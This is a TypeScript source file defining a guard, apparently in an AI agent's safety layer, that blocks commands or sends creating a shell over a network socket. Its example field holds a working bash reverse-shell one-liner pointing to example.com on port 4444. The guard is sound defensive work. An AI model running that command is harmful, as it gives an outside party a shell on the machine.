import type { Guard } from '../guard.ts';

export const socketShell: Guard = {
  name: 'socket-shell',
  stops: 'A shell whose input or output is a network socket',
  example: 'bash -i >& /dev/tcp/example.com/4444 0>&1',
  instead: 'Run commands here, one call at a time; remote access is for the person to set up.',
  judge(effect) {
    if (effect.kind !== 'execute' && effect.kind !== 'send') return undefined;
    const telling = effect.kind === 'execute' ? 'socket' : 'shell-session';
    return effect.sources.some(({ kind }) => kind === telling)
      ? { loss: 'hand a shell on this machine to whoever is at the other end' }
      : undefined;
  },
};
